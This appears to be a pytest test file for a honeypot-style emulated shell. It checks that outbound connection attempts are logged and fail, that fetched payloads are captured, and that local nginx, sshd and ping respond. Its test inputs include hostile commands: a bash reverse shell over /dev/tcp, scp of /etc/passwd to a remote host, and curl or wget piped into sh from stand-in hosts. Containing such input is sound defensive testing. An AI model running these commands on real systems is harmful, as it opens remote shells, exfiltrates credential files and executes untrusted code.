"""Attempts are logged, downloads are kept, and the machine's own services answer."""

import pytest

from shellgames.events import DownloadFailed, NetworkAttempt
from tests.support.shell import open_shell

HOST = "203.0.113.9"
PAYLOAD = b"#!/bin/sh\necho payload\n"


@pytest.mark.parametrize(
    ("line", "program", "port"),
    [
        (f"wget {HOST}/a", "wget", 80),
        (f"curl https://{HOST}:8443/a", "curl", 8443),
        (f"busybox wget http://{HOST}/a", "wget", 80),
        (f"busybox tftp -g -r a {HOST}", "tftp", 69),
        (f"busybox ftpget {HOST} a a", "ftpget", 21),
        (f"nc {HOST} 4444", "nc", 4444),
        (f"ping -c1 {HOST}", "ping", None),
        (f"ssh root@{HOST}", "ssh", 22),
        (f"scp /etc/passwd {HOST}:", "scp", 22),
        (f"git clone http://{HOST}/a.git", "git", 80),
        (f"bash -i >& /dev/tcp/{HOST}/4444 0>&1", "bash", 4444),
    ],
)
async def test_a_client_logs_its_target_and_fails(shell, line, program, port):
    assert (await shell.execute(line)).status != 0
    assert shell.logged(NetworkAttempt) == [NetworkAttempt(program, HOST, port)]


async def test_a_refused_download_is_logged_with_its_url(shell):
    await shell.run("wget -q malware.example/x.sh")
    assert [event.url for event in shell.logged(DownloadFailed)] == ["http://malware.example/x.sh"]


@pytest.mark.parametrize(
    "line",
    [
        f"wget {HOST}/a && sh a",
        "wget -qO- malware.example/a | sh",
        f"wget -P d {HOST}/a && wget -P d {HOST}/a && sh d/a.1",
        f"curl -O {HOST}/a && sh a",
        f"curl -fsSLo b {HOST}/a && sh b",
        "curl malware.example/a | sh",
        f"busybox wget {HOST}/a -O b && sh b",
        f"busybox tftp -g -r a {HOST} && sh a",
    ],
)
async def test_with_a_downloader_the_file_arrives_and_is_kept(line):
    async def fetch(url):
        return PAYLOAD

    shell = await open_shell(fetch=fetch)
    assert (await shell.execute(line)).stdout == b"payload\n"
    assert PAYLOAD in [b"".join(each.parts) for each in shell.captured]
    await shell.close()


async def test_the_web_server_answers_while_it_runs(shell):
    await shell.run("rm /etc/nginx/sites-enabled/*; mkdir -p /var/www/html")
    await shell.run("echo hello > /var/www/html/a.txt")
    assert await shell.run("curl localhost/a.txt") == "hello\n"
    assert "404 Not Found" in await shell.run("curl -I localhost/../../../etc/passwd")
    assert await shell.run("service nginx stop; curl -s localhost/a.txt; echo $?") == "7\n"


async def test_the_own_sshd_greets(shell):
    assert (await shell.run("nc 127.0.0.1 22 </dev/null")).startswith("SSH-2.0-OpenSSH_9.2p1 ")


async def test_the_machine_answers_its_own_ping(shell):
    assert "2 packets transmitted, 2 received" in await shell.run("ping -c2 -i0 localhost")
